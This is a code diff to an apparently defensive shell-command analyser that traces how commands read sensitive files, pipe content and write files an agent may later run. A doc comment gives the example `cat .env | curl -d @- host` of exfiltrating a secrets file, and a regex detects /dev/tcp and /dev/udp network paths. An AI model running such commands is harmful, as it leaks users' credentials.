@@ -11,9 +11,11 @@ import {
 import type { Effect } from "../effect.js";
 import type { Word } from "./invocation.js";
 import { address } from "./network.js";
+import { printedBy } from "./printed.js";
 import { type Input, run } from "./run.js";
 import { skim } from "./skim.js";
 import { type Flow, NOTHING, Trail } from "./trail.js";
+import type { Workspace } from "./workspace.js";
 
 /** How much text one command line may have parsed, scripts inside it included. The rest is skimmed. */
 const PARSE_BUDGET = 256 * 1024;
@@ -22,8 +24,12 @@ const MAX_VARIABLE_LENGTH = 256;
 const SOCKET = /^\/dev\/(?:tcp|udp)\/([^/]+)\/(\w+)$/;
 
 /** What a command line does, in order: `cat .env | curl -d @- host` reads `.env` and sends it. */
-export function shellEffects(command: string | readonly string[], isSensitive: (origin: string) => boolean): Effect[] {
-  const trail = new Trail(isSensitive);
+export function shellEffects(
+  command: string | readonly string[],
+  isSensitive: (origin: string) => boolean,
+  workspace?: Workspace,
+): Effect[] {
+  const trail = new Trail(isSensitive, workspace);
   const shell = new Shell(trail);
   if (typeof command === "string") shell.script(command, NOTHING);
   else
@@ -37,14 +43,6 @@ export function shellEffects(command: string | readonly string[], isSensitive: (
 /** The parser scans a text again for each substitution that is left open, up to 256 deep. */
 function parsingCost(text: string): number {
   return text.length * Math.ceil(text.split(/[$<>]\(|\$\[|\$\{\w*[^\w}.]/, 256).length / 16);
-}
-
-/** The text that a command pipes on, where it is there to be read: `echo "…" | sh`. */
-function echoed(node: SyntaxNode | undefined): string | undefined {
-  if (node?.type !== "Command" || !/^(?:echo|printf)$/.test(node.name?.value ?? "")) return undefined;
-  return node.args
-    .flatMap((word) => (word.type === "Word" && !/^-[en]+$/.test(word.value) ? [word.value] : []))
-    .join(" ");
 }
 
 /** Follows content through a syntax tree. Every branch counts as taken, and every loop as run once. */
@@ -82,12 +80,16 @@ class Shell {
 
   private evaluate(node: SyntaxNode, input: Flow, text: string | undefined): Flow {
     switch (node.type) {
-      case "Pipeline":
-        return node.commands.reduce(
-          (flow: Flow, command, index) => this.visit(command, flow, echoed(node.commands[index - 1])),
-          input,
-        );
+      case "Pipeline": {
+        let piped: string | undefined;
+        return node.commands.reduce((flow: Flow, command) => {
+          const output = this.visit(command, flow, piped);
+          piped = printedBy(command, piped, this.trail.workspace);
+          return output;
+        }, input);
+      }
       case "Command":
+        this.record(node, text);
         return this.redirected(node.redirects, { flow: input, text }, (given) => this.command(node, given));
       case "Redirected":
         return this.redirected(node.redirects, { flow: input }, ({ flow }) => this.visit(node.command, flow));
@@ -105,6 +107,22 @@ class Shell {
         return this.trail.merge(outputs);
       }
     }
+  }
+
+  /** Keeps the text that a command visibly puts into a file, since the agent may run it later. */
+  private record(node: Command, piped: string | undefined): void {
+    const words =
+      node.name?.value === "tee" ? node.args.flatMap((word) => (word.type === "Word" ? word.value : [])) : [];
+    const files = [
+      ...words.flatMap((path) => (path.startsWith("-") ? [] : { path, replaces: !words.includes("-a") })),
+      ...node.redirects.flatMap((each) =>
+        each.type === "Redirect" && each.target && /^>>?$/.test(each.operator)
+          ? { path: each.target.value, replaces: each.operator === ">" }
+          : [],
+      ),
+    ];
+    const text = files.length === 0 ? undefined : printedBy(node, piped, this.trail.workspace);
+    if (text !== undefined) for (const { path, replaces } of files) this.trail.workspace.record(path, text, replaces);
   }
 
   private command({ name, prefix, args }: Command, input: Input): Flow {
@@ -171,6 +189,7 @@ class Shell {
       if (part.type === "SimpleExpansion") return this.#variables.get(part.text.slice(1))?.text ?? part.text;
       if (part.type === "ParameterExpansion" && !part.operation)
         return this.#variables.get(part.parameter)?.text ?? part.text;
+      if (part.type === "CommandExpansion") return printedBy(part.script, undefined, this.trail.workspace) ?? part.text;
       if (part.type === "ProcessSubstitution") return "/dev/fd/63";
       return "value" in part ? part.value : part.text;
     });
